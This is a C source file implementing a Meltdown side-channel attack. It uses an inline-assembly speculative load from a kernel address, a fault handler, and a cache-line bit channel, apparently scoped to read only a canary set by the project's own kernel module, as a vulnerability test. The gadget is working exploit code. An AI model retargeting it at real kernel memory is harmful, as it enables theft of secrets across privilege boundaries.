// SPDX-License-Identifier: MIT
/*
 * Meltdown (Lipp et al., 2018). A load from kernel memory faults only when it retires, and on an
 * affected CPU the instructions after it have by then used the value to pick a cache line.
 *
 * The one address that this reads is the one that our own module gives for its canary.
 */
#include <err.h>
#include <fcntl.h>
#include <setjmp.h>
#include <signal.h>
#include <stdlib.h>
#include <unistd.h>

#include "bit_attack.h"
#include "canary.h"

static const char *lines;
static uintptr_t canary;
static sigjmp_buf after_fault;

static void on_fault(int number, siginfo_t *info, void *context)
{
	(void)context;
	if ((uintptr_t)info->si_addr - canary < KEY_BYTES)
		siglongjmp(after_fault, 1);
	/* Any other fault is a bug: let it happen again, and end us. */
	signal(number, SIG_DFL);
}

static void prepare(const struct target *target)
{
	/* The handler never returns, so the signal must not be blocked while it runs. */
	struct sigaction action = { .sa_sigaction = on_fault, .sa_flags = SA_SIGINFO | SA_NODEFER };
	int file = open(CANARY_FILE, O_RDONLY | O_CLOEXEC);

	(void)target;
	if (file < 0 || read(file, &canary, sizeof(canary)) != sizeof(canary))
		err(EXIT_FAILURE, "cannot read " CANARY_FILE);
	close(file);
	if (sigaction(SIGSEGV, &action, NULL))
		err(EXIT_FAILURE, "cannot catch faults");
	lines = bit_channel_open();
}

static void send(unsigned int bit)
{
	if (sigsetjmp(after_fault, 0))
		return;
	/* In assembly, because the window is only a few instructions long. */
	asm volatile("movzbl (%[byte]), %%eax\n\t"
		     "shr %%cl, %%eax\n\t"
		     "and $1, %%eax\n\t"
		     "shl %[shift], %%eax\n\t"
		     "movzbl (%[lines], %%rax), %%eax"
		     :
		     : [byte] "r"(canary + bit / 8),
		       "c"(bit % 8), [lines] "r"(lines), [shift] "i"(BIT_SHIFT)
		     : "rax", "cc", "memory");
	errx(EXIT_FAILURE, "the load did not fault, so the canary is not in kernel memory");
}

int main(int argc, char **argv)
{
	return bit_attack_main(argc, argv);
}
